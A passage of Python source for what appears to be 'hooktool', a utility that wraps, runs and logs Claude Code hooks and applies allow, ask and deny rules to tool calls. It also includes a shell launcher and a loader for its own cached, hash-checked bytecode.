            if key in fields and isinstance(answer[key], str):
                fields[key] += f"\n{answer[key]}"
            else:
                fields[key] = answer[key]
    return fields


def merged_answer(rulings: list[Ruling]) -> Json:
    """Make one answer from all the rules that applied. Deny beats ask, and `allow` is dropped."""
    answers = [ruling.verdict.answer for ruling in rulings]
    fields = merge_fields([each.fields for each in answers], PASSED_ON)
    specific = merge_fields([each.specific for each in answers], PASSED_ON_SPECIFIC)
    for effect, kind in (("ask", "ask"), ("block", "deny")):  # the later overwrites the earlier
        if reasons := [ruling.reason for ruling in rulings if ruling.verdict.effect == effect]:
            specific.update(permission_answer(kind, "\n".join(reasons))["hookSpecificOutput"])
    if specific:
        fields["hookSpecificOutput"] = {"hookEventName": "PreToolUse", **specific}
    return fields


class RulesCall:
    """One PreToolUse call, answered from one rules file."""

    def __init__(self, scope: str, stdin: int, env: Mapping[bytes, bytes]) -> None:
        self.scope = scope
        self.env = env
        self.began = time.monotonic()
        self.stdin = stdin
        self.chunks: list[bytes] = []
        self.size = 0
        self.payload: Json = {}
        self.rule_results: list[Json] = []

    def read_payload(self) -> Json:
        """Parse the payload, but only the start of a large write: no rule looks at its content."""
        start = self.read_input(PAYLOAD_HEAD)
        if len(start) >= PAYLOAD_HEAD and (fields := attempt(fields_up_to_path, start)):
            return as_dict(fields)
        return as_dict(parse_json(self.read_input().decode(errors="replace")))

    def read_input(self, size: int = sys.maxsize) -> bytes:
        """Return at least `size` bytes of stdin from the start, or all that there is."""
        while self.size < size and (chunk := posix.read(self.stdin, CHUNK)):
            self.chunks.append(chunk)
            self.size += len(chunk)
        return b"".join(self.chunks)

    def answer(self) -> Json:
        try:
            self.payload = self.read_payload()
            answer = self.answer_from_rules()
        except Exception as error:  # our own failure may neither let the call through nor block it
            answer = self.answer_for_our_failure(error)
        if self.payload.get("session_id") == PROBE_SESSION:
            answer[RULE_RESULTS] = self.rule_results
        return answer

    def answer_for_our_failure(self, error: Exception) -> Json:
        cause = str(error) if isinstance(error, ExpectedError) else type(error).__name__
        if "tool_name" not in self.payload:
            cause = "the input is not a tool call in JSON"
        self.record(Ruling(Verdict("ask", Fault("crash", type(error).__name__))))
        return permission_answer("ask", f"{RULES_BROKE}: {cause}. Run hooktool doctor.")

    def record(self, ruling: Ruling, rule: str = "") -> None:
        ms = round((time.monotonic() - self.began) * 1000, 1)
        facts = {"rule": rule, "exit": ruling.status, "ms": ms, "reason": ruling.reason}
        self.rule_results.append({**facts, **verdict_fields(ruling.verdict)})
        attempt(self.log, ruling, rule, ms)

    def log(self, ruling: Ruling, rule: str, ms: float) -> None:
        hook_fields = {
            **session_location(start_dir()),
            "scope": self.scope,
            "id": RULES_HOOK_IDS[self.scope],
        }
        hook_fields.update(hook=rule or "(rules)", rule=bool(rule))
        if "tool_use_id" not in self.payload and ruling.verdict.effect != "pass":
            self.payload["tool_use_id"] = last_call_id(self.read_input())
        log_firing(hook_fields, self.payload, ruling.verdict, ruling.status, ms)

    def answer_from_rules(self) -> Json:
        """Apply the rules, and merge their answers. Each call leaves a record."""
        self.tool = self.payload["tool_name"]
        self.root = project_root(start_dir())
        self.files = {"user": user_config_path(), "project": f"{self.root}/.claude/hooktool.json"}
        try:
            config = Config(self.files[self.scope])
            rules = rules_in(config)
        except ExpectedError as error:
            return self.unreadable(error)
        if config.raw is None:
            self.record(Ruling(Verdict("ask", Fault("not-found", "hooktool.json"))))
            way_out = "Restore it, or run hooktool install to drop the rules."
            return permission_answer("ask", f"{RULES_BROKE}: {config.path} is gone. {way_out}")
        rulings = list(self.rulings(rules))
        if not rulings:
            self.record(Ruling(Verdict("pass")))
        return merged_answer(rulings)

    def unreadable(self, error: ExpectedError) -> Json:
        """Answer when the rules cannot be read: block every call but one that repairs them."""
        fault = Fault("crash", "unreadable rules")
        if self.is_repair():
            self.record(Ruling(Verdict("pass", fault)))
            return {}
        self.record(Ruling(Verdict("block", fault)))
        return permission_answer("deny", f"{RULES_BROKE}: {error}. Repair that file.")

    def is_repair(self, command: str = "") -> bool:
        """Whether the call reads or edits a rules file, or a script that this command runs."""
        paths = list(self.files.values())
        known = {"CLAUDE_PROJECT_DIR": self.root, "HOME": getenv("HOME")}
        for step in commands_in(shell_words(command, known)):
            if step.script:
                paths.append(join_path(self.root, step.script.value))
        is_file_tool = matches(f"Read|{EDITING_TOOLS}", self.tool)
        return is_file_tool and Target(self.payload, self.root).real in map(real_path, paths)

    def rulings(self, rules: list[Json]) -> Iterator[Ruling]:
        """Yield the ruling of each rule that applies to the call."""
        agent = self.payload.get("agent_type") or "main"
        patterns = []
        for rule in rules:
            patterns += rule.get("paths", ())
        target = Target(self.payload, self.root, patterns, anywhere=self.scope == "user")
        for rule in rules:
            if not (rule_covers(rule, agent) and matches(rule_tools(rule), self.tool)):
                continue
            if "paths" not in rule:
                yield self.apply(rule, target.name())
            elif path := target.fitting(rule["paths"]):
                yield self.apply(rule, path)

    def apply(self, rule: Json, path: str) -> Ruling:
        """Apply one rule that fits the call, and record it."""
        self.began = time.monotonic()
        if "deny" in rule:
            ruling = Ruling(Verdict("block"), rule["deny"])
        elif "ask" in rule:
            ruling = Ruling(Verdict("ask"), rule["ask"])
        else:
            ruling = self.run_rule_command(rule)
        self.record(ruling, rule["name"])
        place = f" on {path}" if path else ""
        ruling.reason = f'Rule "{rule["name"]}"{place}: {ruling.reason}'
        return ruling

    def run_rule_command(self, rule: Json) -> Ruling:
        """Run a rule's command. If it breaks, block all but the calls that repair it."""
        command = rule["run"]
        seconds = rule.get("timeout", RUN_TIMEOUT)
        argv = ["/bin/sh", "-c", command]
        try:
            process = run_as_client(argv, self.read_input(), self.root, self.env, seconds)
        except KeyboardInterrupt:
            self.record(Ruling(judge_rule_command(Result(None)), status=None), rule["name"])
            raise
        result = process.result(self.tool)
        verdict = judge_rule_command(result)
        if not verdict.fault:
            return Ruling(verdict, stated_reason(verdict.answer, result), process.status)
        name_the_program(verdict.fault, command, self.env, self.root)
        if self.is_repair(command):
            verdict.effect = "ask"
        cause = f"{verdict.fault.kind}: {verdict.fault.detail}"
        return Ruling(verdict, f"its check broke ({cause}). Repair `{command}`.", process.status)


def stated_reason(answer: Answer, result: Result) -> str:
    return answer.reason() or result.stderr.strip()[-2000:] or "its check refused."


def apply_rules(scope: str, stdin: int, stdout: int, env: Mapping[bytes, bytes]) -> None:
    if answer := RulesCall(scope, stdin, env).answer():
        write_all(stdout, dump_json(answer).encode() + b"\n")


# --- Settings files ---
# The wrapper reads these to learn which registration is firing.


def kind_files(folder: str, kind: SourceKind) -> list[str]:
    """List the paths from a folder that fit a kind's patterns. A plain name need not exist."""
    paths = []
    for pattern in kind.files:
        paths += search_folder(folder, pattern) if "*" in pattern else [pattern]
    return paths


def search_folder(folder: str, pattern: str) -> list[str]:
    """List the files that fit a pattern. Links are followed as the client does, but not loops."""
    top = pattern.partition("*")[0].rpartition("/")[0]  # "agents", for agents/**/*.md
    if not exists(f"{folder}/{top}"):
        return []
    glob = Glob(f"/{pattern}")
    deepest = MAX_DEPTH if "**" in pattern else len(glob.parts)
    subfolders = [top]
    seen = {file_identity(f"{folder}/{top}")}
    files = []
    for subfolder in subfolders:  # the list grows as more are found
        for name in sorted(attempt(posix.listdir, f"{folder}/{subfolder}") or ()):
            path = f"{subfolder}/{name}".lstrip("/")
            full_path = f"{folder}/{path}"
            depth = path.count("/") + 1
            if not is_directory(full_path):
                files.append(path)
            elif depth < deepest and file_identity(full_path) not in seen:
                subfolders.append(path)
                seen.add(file_identity(full_path))
    return [path for path in files if glob.fits(path.split("/"), is_folder=False)]


class SettingsFile:
    """A file that this session's client loads, and in which hooks can be wrapped."""

    def __init__(self, scope: str, path: str) -> None:
        self.scope = scope
        self.path = path
        self.text = read_text(path)

    def registrations(self, command: str) -> list[Registration]:
        found = registrations_in(json_or_none(self.text))
        return [each for each in found if each.handler.get("command") == command]

    def handlers(self, text: str, payload: Json) -> list[Json]:
        """List the handlers with this text that the occasion runs, each with its command blank."""
        event = payload["hook_event_name"]
        subject = payload.get(subject_field(event))
        handlers = []
        for each in self.registrations(text):
            if each.event == event and accepts(event, each.matcher, subject):
                handlers.append({**each.handler, "command": ""})
        return handlers

    def may_hold(self, text: str) -> bool:
        """Test cheaply for a command in the raw text. Unusual escapes are missed."""
        from _json import encode_basestring, encode_basestring_ascii

        return encode_basestring(text) in self.text or encode_basestring_ascii(text) in self.text


def folders_of(kind: SourceKind, start: str) -> list[str]:
    """List the folders where a client started in `start` looks for a kind of settings file."""
    folders = [config_dir()] if USER in kind.homes else []
    if PROJECT not in kind.homes:
        return folders
    if kind.repository_wide and (checkout := git_checkout(start)):
        folders.append(f"{main_checkout(checkout)}/.claude")
    if not (kind.names_a_users_file() and real_path(config_dir()) == f"{start}/.claude"):
        folders.append(f"{start}/.claude")
    return list(dict.fromkeys(folders))


def load_settings(start: str) -> list[SettingsFile]:
    files = []
    for kind in SOURCE_KINDS:
        if kind.editable and not kind.is_frontmatter:
            for folder in folders_of(kind, start):
                for name in kind_files(folder, kind):
                    files.append(SettingsFile(kind.scope, f"{folder}/{name}"))
    return files


# --- Twins ---
# The client runs copies of a hook once only while their text is the same. So a wrapped copy gives
# way to an older spelling, but only when that is sure to run: to run twice is the lesser harm.

# A settings file with nothing but these is sure to load. A list holds the kind of its items, and
# "*" is any key.
SURE_HANDLER: Json = {"type": ("command",), "command": str, "timeout": NUMBER, **HANDLER_FIELDS}
SURE_SETTINGS: Json = {
    "$schema": ("https://json.schemastore.org/claude-code-settings.json",),
    "hooks": {"*": [{"matcher": str, "hooks": [SURE_HANDLER]}]},
    "permissions": {
        "allow": [str],
        "deny": [str],
        "ask": [str],
        "additionalDirectories": [str],
        "defaultMode": ("default", "acceptEdits", "plan"),
    },
    "env": {"*": str},
    "model": str,
    "enabledPlugins": {"*": bool},
    "includeCoAuthoredBy": bool,
    "enableAllProjectMcpServers": bool,
    "enabledMcpjsonServers": [str],
    "disabledMcpjsonServers": [str],
}
SURE_SUBJECTS = ("", "tool_name", "source", "agent_type")


def is_surely_loaded(file: SettingsFile, since: float) -> bool:
    """Whether the client surely has this file loaded: it is plain, and older than `since`.

    The client may not yet have noticed a change during the session, or may have refused it.
    """
    paths = [file.path]
    if parent(file.path) != config_dir():
        project_folder = f"{start_dir()}/.claude"
        if parent(real_path(file.path)) != project_folder:
            return False
        paths.append(project_folder)  # it may have been moved into place with the file in it
    changes = [posix.stat(path).st_ctime for path in paths]
    changes.append(posix.lstat(file.path).st_ctime)  # if the file is a link, that of the link
    if max(changes) >= since or posix.stat(file.path).st_size > MAX_SETTINGS // 8:
        return False
    data = parse_json(file.text)
    return has_only(data, SURE_SETTINGS) and not any(hook_flaws(data["hooks"]))


def has_only(value: Any, kind: Any) -> bool:
    """Like `is_of_kind`, but a key that is not known does not fit."""
    if isinstance(kind, dict) and isinstance(value, dict):
        other_kind = kind.get("*", ())  # nothing fits the empty tuple
        return all(has_only(value[key], kind.get(key, other_kind)) for key in value)
    if isinstance(kind, list):
        return isinstance(value, list) and all(has_only(item, kind[0]) for item in value)
    return is_of_kind(value, kind)


def process_facts(pid: str) -> list[bytes]:
    """Return the fields of /proc/PID/stat, from the state on."""
    return (read_file(f"/proc/{pid}/stat") or b"").rpartition(b")")[2].split()


def client_start_time(shell: str) -> float:
    """Return the client's start time, if it started this shell and loads all settings; else 0."""
    parent_field, start_field = 1, 19
    client = getenv("CLAUDE_PID")
    if process_facts(shell)[parent_field].decode() != client:
        return 0
    is_plain_session = getenv("CLAUDE_CODE_ENTRYPOINT") in ("cli", "sdk-cli")
    if not is_plain_session or not getenv("AI_AGENT").startswith("claude-code_"):
        return 0
    arguments = read_file(f"/proc/{client}/cmdline") or b""
    # A process that sets its title overwrites its arguments, which then no longer end in one NUL.
    is_retitled = arguments.endswith(b"\0\0") or not arguments.endswith(b"\0")
    if is_retitled or b"--setting-sources" in arguments:
        return 0
    booted = time.time() - time.clock_gettime(time.CLOCK_BOOTTIME)
    return booted + int(process_facts(client)[start_field]) / posix.sysconf("SC_CLK_TCK")


def peek_payload(stdin: int) -> Json:
    """Parse the first fields of the payload, and leave it all in the socket for the hook."""
    from _socket import MSG_PEEK, socket
    from select import select

    if not select([stdin], [], [], 1)[0]:
        return {}
    return payload_fields(socket(fileno=posix.dup(stdin)).recv(PAYLOAD_HEAD, MSG_PEEK))


def twin_runs(form: Form, settings: list[SettingsFile], shell: str, stdin: int) -> bool:
    """Whether the client surely runs another spelling of this command on this very occasion."""
    for twin in form.twin_texts():
        is_suspected = any(file.may_hold(twin) for file in settings)
        if is_suspected and is_twin_sure_to_run(form.text, twin, settings, shell, stdin):
            return True
    return False


def is_twin_sure_to_run(
    text: str, twin: str, settings: list[SettingsFile], shell: str, stdin: int
) -> bool:
    """Whether this twin is sure to run on the occasion that is firing now."""
    started = client_start_time(shell)
    if not started or getenv("CLAUDE_PLUGIN_ROOT"):  # a skill's copy always runs apart
        return False
    payload = peek_payload(stdin)
    if not is_same_hook(text, twin, settings, payload):
        return False
    return any(is_surely_loaded(file, started) for file in settings if file.handlers(twin, payload))


def is_same_hook(text: str, twin: str, settings: list[SettingsFile], payload: Json) -> bool:
    """Whether both texts run on this occasion, with the same fields in every copy."""
    event = payload["hook_event_name"]
    if subject_field(event) not in SURE_SUBJECTS or event.startswith("Worktree"):
        return False  # for a worktree, silence is an answer
    ours, twins = [], []
    for file in settings:
        ours += file.handlers(text, payload)
        twins += file.handlers(twin, payload)
    return bool(ours) and "if" not in ours[0] and all(each == ours[0] for each in ours + twins)


# --- Bytecode ---
# Loading the runtime is much of what a firing costs. So the bytecode has no annotations and no
# line numbers, and comes in two parts. The second, THE_REST, holds all that only the functions in
# SELDOM_CALLED need, and stays as bytes until one of them is called. Any split is correct, since
# `always_needed` follows every name; a poor one only costs time.

SELDOM_CALLED = (
    "apply_rules",  # for `quick_start`
    "make_preview",
    "edits_broken_json",
    "find_fault",
    "hook_name",
    "js_regex",
    "is_twin_sure_to_run",
    "name_the_program",
    "prune_log",
    "read_broken_json",
    "run_rules",
    "search_folder",
    "write_disposable",
)
STAND_IN = "def {0}(*args):\n exec(marshal.loads(THE_REST), globals())\n return {0}(*args)\n"


def runtime_statements(source: bytes) -> list[Any]:
    """Parse the first two parts of this file, and strip their annotations."""
    import ast

    tree = ast.parse(source.partition(b"\n# ======== Files")[0])
    for node in ast.walk(tree):
        if isinstance(node, ast.FunctionDef):
            node.returns = None
        elif isinstance(node, ast.arg):
            node.annotation = None
        elif isinstance(node, ast.AnnAssign):
            node.annotation = ast.copy_location(ast.Constant(None), node)
    return [node for node in tree.body if getattr(node, "module", "") != "__future__"]


def names_within(node: Any) -> list[str]:
    import ast

    return [each.id for each in ast.walk(node) if isinstance(each, ast.Name)]


def names_defined(statement: Any) -> list[str]:
    """List the names that a `def`, a `class` or an assignment defines."""
    if hasattr(statement, "name"):
        return [statement.name]
    if hasattr(statement, "targets"):  # NAME = value
        return names_within(statement.targets[0])
    if hasattr(statement, "target"):  # NAME: type = value
        return names_within(statement.target)
    return []


def always_needed(statements: list[Any]) -> list[Any]:
    """Pick the imports, and all that `launched` reaches without a function in SELDOM_CALLED."""
    definitions = {}
    for statement in statements:
        definitions.update(dict.fromkeys(names_defined(statement), statement))
    needed = [definitions["launched"]]
    needed += [statement for statement in statements if not names_defined(statement)]
    for statement in needed:  # the list grows as names are followed
        for name in definitions.keys() & names_within(statement):
            if name not in SELDOM_CALLED and definitions[name] not in needed:
                needed.append(definitions[name])
    return [statement for statement in statements if statement in needed]


def compiled(statements: list[Any]) -> Any:
    import ast

    module = ast.Module(statements, type_ignores=[])
    return without_lines(compile(module, "hooktool.py", "exec", dont_inherit=True, optimize=2))


def without_lines(code: Any) -> Any:
    """Drop the line numbers from compiled code, and from the functions and classes within it."""
    if not hasattr(code, "co_consts"):  # a plain constant
        return code
    constants = tuple(without_lines(constant) for constant in code.co_consts)
    line_table = "co_linetable" if sys.version_info >= (3, 10) else "co_lnotab"
    return code.replace(co_consts=constants, **{line_table: b""})


def compile_runtime(source: bytes) -> Any:
    """Compile the runtime, with stand-ins that load THE_REST when it is first needed."""
    import ast

    statements = runtime_statements(source)
    first = always_needed(statements)
    rest = marshal.dumps(compiled([each for each in statements if each not in first]))
    stand_ins = f"THE_REST = {rest!r}\n" + "".join(map(STAND_IN.format, SELDOM_CALLED))
    return compiled(first + ast.parse(stand_ins).body)


def as_pyc(body: bytes) -> bytes:
    """Make a .pyc file of marshalled code, with the hash that the launcher checks."""
    from importlib.util import MAGIC_NUMBER

    flags = b"\1\0\0\0"  # the header holds a hash, and not a timestamp
    return MAGIC_NUMBER + flags + bytecode_hash(body) + body


def write_bytecode(source: bytes, path: str) -> None:
    if posix.access(parent(path), posix.W_OK):
        write_disposable(path, as_pyc(marshal.dumps(compile_runtime(source))))


def renew_bytecode(source: bytes) -> None:
    """The launcher calls this when it finds the bytecode damaged, or made by another Python."""
    write_bytecode(source, our_path("runtime.pyc"))


# --- Wrapper ---
# The launcher starts Python, which calls `launched`. That runs the hook and records the firing.

# The hook's own shell sources this. It runs Python as a child and listens on a private pipe. Until
# Python says "started", any failure at all falls through to the original command; afterwards the
# shell ends as the hook did. After "aside" the shell becomes the bare hook, in the same process.
# - The braces make a truncated file a syntax error, which `command .` survives.
# - The traps keep the shell alive while the hook handles a signal sent to the group.
# - The bytecode is hashed before it is trusted. If it is damaged or another Python's, the second
#   program, which is only then compiled, makes it again from the hashed source.
LAUNCHER = """\
{
# Written by `hooktool install`. Without this file, every wrapped hook simply runs.
hooktool_signal= hooktool_said=
trap hooktool_signal=-1 HUP; trap hooktool_signal=-2 INT
trap hooktool_signal=-3 QUIT; trap hooktool_signal=-15 TERM
trap : USR1 USR2 ALRM
test ! -f ~/.claude/hooktool/runtime.pyc || { hooktool_said=$(
set -- %(python)s; test -x "$1" || set -- python3
exec "$1" -I -S -c 'import sys,marshal,_imp,gc;gc.disable()
d=memoryview(open(sys.argv[1],"rb",0).read())
h=_imp.source_hash(sys.hexversion&~0xff00,d[16:])
exec(marshal.loads(d[16:]) if d[8:16]==h else sys.argv[2])
launched(*sys.argv[3:])' ~/.claude/hooktool/runtime.pyc 'import posix,_blake2
d=open(posix.open(sys.argv[1][:-11]+"hooktool.py",posix.O_NONBLOCK),"rb").read()
if _blake2.blake2s(d).hexdigest()=="%(source)s":
 exec(d.partition(b"\\n# ======== Files")[0]);attempt(renew_bytecode,d)' \\
  $$ "$0" "${BASH-}" "${BASH_EXECUTION_STRING-}" "${SHLVL-}" "${LC_CTYPE+=}${LC_CTYPE-}"
); } 7<&0 8>&1 9>&2 </dev/null 2>/dev/null
trap - HUP INT QUIT TERM USR1 USR2 ALRM
case $hooktool_said in
  "hooktool-started -"*) kill "${hooktool_said#* }" $$; exit 1 ;;
  "hooktool-started "*) exit "${hooktool_said#* }" ;;
  hooktool-started) kill "${hooktool_signal:--9}" $$; exit 1 ;;
esac
test -z "$hooktool_signal" || kill "$hooktool_signal" $$
case $hooktool_said in "hooktool-aside "*" #") eval "exec ${hooktool_said#* }" ;; esac
unset hooktool_signal hooktool_said
}
"""
TO_LAUNCHER, HOOK_STDIN, HOOK_STDOUT, HOOK_STDERR = 1, 7, 8, 9
# What Python may tell the launcher. After anything else, the shell runs the command itself.
#   hooktool-started STATUS     the hook has run, and ended so; a negative status is a signal
#   hooktool-started            Python died while the hook was running
#   hooktool-aside COMMAND #    exec this in place of the shell
STARTED = b"hooktool-started"
CANCEL_STARTED = b"-not"  # after STARTED, if the hook could not be started after all
KILL_GRACE = 1  # seconds; the client's SIGKILL comes after 1.5, and the record must be out by then
PAYLOAD_WAIT = 0.25  # seconds
WATCH_COMMAND = "python3 -I -S ~/.claude/hooktool/hooktool.py watch 2>/dev/null || true"
RUNS_AS_TWIN = "a copy of it that is not wrapped in the same way ran in its place"
SKIPPED = "it runs unrecorded, as --skip asked"

MANUAL_SCOPE = "manual"  # the scope of `run`


def index_key(event: str) -> str:
    """Return an event's key in frontmatter.json. An agent's Stop hook fires as either stop."""
    return "Stop" if event in STOP_EVENTS else event


class Recorder:
    """Writes the log record of one firing.

    The client does not say which registration it is running, so that is worked out here.
    """

    def __init__(
        self,
        form: Form,
        settings: list[SettingsFile],
        env: Mapping[bytes, bytes],
        preview: Preview,
    ) -> None:
        self.version = preview.version
        self.command = form.command
        self.env = env
        self.record_fields = session_location(start_dir())
        self.record_fields.update(hook=preview.name, id=digest(form.command))
        # Each copy of this command in the settings, with its scope.
        self.registered: list[tuple[str, Registration]] = []
        for file in settings:
            if "hooktool" in file.text:
                self.registered += [(file.scope, each) for each in file.registrations(form.text)]

    def registration(self, event: str, payload: Json) -> tuple[str | None, Json]:
        """Return the scope and the handler's fields of the registration that is firing."""
        skill = getenv("CLAUDE_PLUGIN_ROOT")
        scope = None
        if skill and exists(f"{skill}/SKILL.md"):
            scope = f"skill:{basename(skill)}"
        elif found := self.in_settings(event, payload.get(subject_field(event))):
            return found
        # `install` notes the handlers in frontmatter as index[tag][hook id][scope][event].
        index = json_or_none(read_text(our_path("frontmatter.json")))
        scopes = {}
        for tag in ("", self.record_fields["tag"]):  # the user's own, then this project's
            scopes.update(as_dict(dig(index, tag, self.record_fields["id"])))
        scope = scope or frontmatter_scope(scopes, payload)
        return scope, as_dict(dig(scopes, scope or "", index_key(event)))

    def in_settings(self, event: str, subject: Any) -> tuple[str, Json] | None:
        """Pick the last copy whose matcher fits or, if none seems to, the last of all."""
        copies = [(scope, each) for scope, each in self.registered if each.event == event]
        if not copies:
            return None
        if len(copies) > 1 and isinstance(subject, str):
            for scope, registration in reversed(copies):
                if accepts(event, registration.matcher, subject):
                    return scope, registration.handler
        scope, registration = copies[-1]
        return scope, registration.handler

    def record(self, process: Process, stdin: int) -> None:
        """Judge a finished hook, and append its record to the log."""
        payload = payload_of(process, stdin)
        event = str(payload.get("hook_event_name"))
        scope, handler = attempt(self.registration, event, payload) or (None, {})
        handler = as_read_by(client_version(getenv("AI_AGENT")), handler)
        result = process.result(str(payload.get("tool_name")))
        add_disk_facts(result, payload)
        verdict = judge(event, handler, result)
        if verdict.fault:
            name_the_program(verdict.fault, self.command, self.env, current_folder())
        is_notable = verdict.fault or verdict.effect != "pass"
        if is_notable and "tool_name" in payload and "tool_use_id" not in payload:
            payload["tool_use_id"] = last_call_id(payload_start(process, stdin, MAX_KEPT))
        if verdict.fault or (event in GUARD_EVENTS and verdict.effect != "pass"):
            self.record_fields["version"] = self.version
        hook_fields = {"scope": scope, **self.record_fields}
        log_firing(hook_fields, payload, verdict, process.status, process.ms())


def payload_of(process: Process, stdin: int) -> Json:
    """Parse the start of a hook's payload, or more of it if the start does not name the event."""
    payload = payload_fields(payload_start(process, stdin, PAYLOAD_HEAD))
    if "hook_event_name" in payload:
        return payload
    return payload_fields(payload_start(process, stdin, MAX_KEPT))


def frontmatter_scope(scopes: Json, payload: Json) -> str | None:
    """Pick the scope that is firing, of those in which `install` found the command."""
    agent = payload.get("agent_type")
    if agent and (f"agent:{agent}" in scopes or payload.get("agent_id") or not scopes):
        return f"agent:{agent}"
    # Nothing says which slash command is running, so it is known only if there is just one.
    commands = [name for name in scopes if dig(scopes, name, "is_command")]
    return commands[0] if len(commands) == 1 else None


def payload_start(process: Process, stdin: int, size: int) -> bytes:
    """Return the first `size` bytes of the payload, reading them now if the hook did not."""
    stream = process.stdin
    if not stream.is_open and process.status is not None and not posix.isatty(stdin):
        stream.source = stdin
        read_unread(process, size)
    if stream.chunks and len(stream.chunks[0]) >= size:
        return stream.chunks[0][:size]
    return b"".join(stream.chunks)


def read_unread(process: Process, size: int) -> None:
    """Read the part of the payload that the hook left unread."""
    stream = process.stdin
    while stream.size < size:
        if stream.chunks and stream.chunks[-1].endswith(b"}\n"):  # the payload is whole
            break
        max_seconds = 0.05 if stream.size or process.killed else LEFTOVER_SECONDS
        readable, _, _ = process.select([stream.source], [], [], max_seconds)
        if not readable or not stream.read():
            break


def relay_and_record(process: Process, recorder: Recorder | None, stdin: int) -> int:
    """Relay a started hook's streams, record its firing, and return its status without delay."""
    process.wait(until_killed=True)
    process.wait(KILL_GRACE)  # if it was signalled, it may still clean up and exit
    if process.status is not None:
        process.drain()
    # A quick hook may end before the client has written its payload.
    has_payload = process.stdin.size or process.select([stdin], [], [], PAYLOAD_WAIT)[0]
    is_finished = has_payload and not process.has_open_output()
    # Record a killed hook at once, since the client's SIGKILL is about to end us too.
    if recorder and (process.killed or is_finished):
        attempt(recorder.record, process, stdin)
        recorder = None  # so that it is not recorded again below
    process.wait()
    process.drain()
    if recorder or process.has_open_stream():
        relay_for_leftovers(process, recorder, stdin)
    return process.status or 0


def relay_for_leftovers(process: Process, recorder: Recorder | None, stdin: int) -> None:
    """Keep relaying for the children that a hook has left, which may yet answer.

    A fork of this process stays for them, so that this one can end. If the fork fails, this one
    listens for as long as the client would have.
    """
    pid = attempt(posix.fork)  # None if it fails
    if pid:
        return
    is_the_fork = pid == 0
    if is_the_fork:
        posix.closerange(1, 3)  # stdout and stderr, or the launcher would wait for us
    attempt(process.read_late_output)
    if recorder:
        attempt(recorder.record, process, stdin)
    if is_the_fork:
        attempt(process.relay_to_the_end)
        posix._exit(0)


def initial_environment(pid: str) -> dict[bytes, bytes] | None:
    """Return a process's environment before its shell or Python added to it. None without /proc."""
    block = attempt(read_file, f"/proc/{pid}/environ")
    if not block:
        return None
    return dict(entry.split(b"=", 1) for entry in block.split(b"\0") if b"=" in entry)


class Shell:
    """The shell that the client started for a hook: from /proc, else from what bash tells us."""

    def __init__(
        self,
        pid: str,
        shell_name: str,
        bash_path: str,
        command_text: str,
        shlvl: str,
        lc_ctype: str,
    ) -> None:
        self.pid = pid
        if (env := initial_environment(pid)) is None:
            self.program = bash_path
            self.argv = [shell_name, "-c", command_text]
            self.env = environment_before_bash(shlvl, lc_ctype)
        else:
            self.argv = decode_path(read_file(f"/proc/{pid}/cmdline") or b"").split("\0")[:-1]
            self.program = self.argv[0]
            if not self.program.startswith("/"):
                self.program = posix.readlink(f"/proc/{pid}/exe")
            self.env = env
        at = self.argv.index("-c") + 1
        self.form = ShellForm(self.argv[at])
        self.bare_argv = [*self.argv[:at], self.form.command, *self.argv[at + 1 :]]

    def become_bare(self) -> None:
        """Have the launcher exec a new shell on the bare command.

        A shell with one command may exec it, but not after our prefix, and a hook could tell.
        """
        if self.argv[0].startswith("/"):
            words = ["'" + word.replace("'", "'\\''") + "'" for word in self.bare_argv]
            write_all(TO_LAUNCHER, encode_path(f"hooktool-aside {' '.join(words)} #"))


def environment_before_bash(shlvl: str, lc_ctype: str) -> dict[bytes, bytes]:
    """Work out the hook's environment where there is no /proc, as on macOS."""
    env = dict(posix.environ)
    if b"BASH_EXECUTION_STRING" in env:
        raise ExpectedError("the command text was inherited, so it may not be this hook's")
    env[b"SHLVL"] = b"%d" % (int(shlvl) - 1)
    env.pop(b"LC_CTYPE", None)  # Python may have set it
    if lc_ctype:  # the launcher gives "=VALUE" if it was set, even to nothing
        env[b"LC_CTYPE"] = encode_path(lc_ctype[1:])
    return env


def note_unrecorded(command: str, reason: str) -> None:
    """Leave word that a hook ran without us, so that it is called unmeasured, and not dead."""
    name = f"{digest(command)}.{project_tag(start_dir())}"
    write_disposable(our_path(f"aside/{name}"), reason.encode())


def has_payload_appended(form: Form, settings: list[SettingsFile]) -> bool:
    """Whether another program is running this hook, with its input in a here-document."""
    front, brace, body = form.command.rpartition("\n{")
    if not (brace and "<<" in front and '"hook_event_name"' in body):
        return False
    return not any(file.registrations(form.text) for file in settings)


def is_skipped_here(command: str) -> bool:
    """Whether this user gave --skip for a hook. A teammate's commit may have wrapped it anyway."""
    skipped = read_text(our_path("skipped.json"))
    if len(skipped) <= len("{}"):
        return False
    tags = "", project_tag(start_dir())
    return any(dig(json_or_none(skipped), tag, digest(command)) for tag in tags)


def preview_of(shell: Shell) -> Preview:
    command = shell.form.command
    if command == WATCH_COMMAND:
        return Preview(hook_name(command))
    if is_skipped_here(command):
        return Preview("", why_bare=SKIPPED)
    return cached_preview(command, shell.env)


def run_rules(shell: Shell, scope: str) -> int | None:
    """Apply the rules in this process. Return None if the hook is another version's to answer."""
    if shell.form.command != check_command(scope):
        return None
    if scope == "project":
        ours = read_file(our_path("hooktool.py"))
        if not ours or ours != read_file(f"{start_dir()}/{PROJECT_COPY}"):
            return None
    posix.write(TO_LAUNCHER, STARTED)
    apply_rules(scope, HOOK_STDIN, HOOK_STDOUT, shell.env)
    return 0


def run_hook(shell: Shell) -> int | None:
    """Run and record a hook, and return its status. None means that the shell is to run it."""
    form = shell.form
    settings = load_settings(start_dir())
    if has_payload_appended(form, settings):
        return None
    if attempt(twin_runs, form, settings, shell.pid, HOOK_STDIN):
        attempt(note_unrecorded, form.command, RUNS_AS_TWIN)
        posix.write(TO_LAUNCHER, STARTED)
        return 0
    preview = preview_of(shell)
    if preview.why_bare:
        attempt(note_unrecorded, form.command, preview.why_bare)
        shell.become_bare()
        return None
    process = Process((HOOK_STDIN, HOOK_STDOUT, HOOK_STDERR))
    posix.write(TO_LAUNCHER, STARTED)
    attempt(process.start, shell.program, shell.bare_argv, shell.env)
    if not process.pid:
        posix.write(TO_LAUNCHER, CANCEL_STARTED)
        return None
    attempt(process.hold_signals)
    recorder = attempt(Recorder, form, settings, shell.env, preview)
    return relay_and_record(process, recorder, HOOK_STDIN)


def run_manually(command: str, env: Mapping[bytes, bytes]) -> int:
    """Record a command that no client started, on our own streams and under a scope of its own."""
    env = {b"CLAUDE_PROJECT_DIR": encode_path(project_root(current_folder())), **env}
    preview = Preview(hook_name(command))
    process = Process((0, posix.dup(1), posix.dup(2)))
    process.forwards_signals = True  # no client is there to signal the whole group
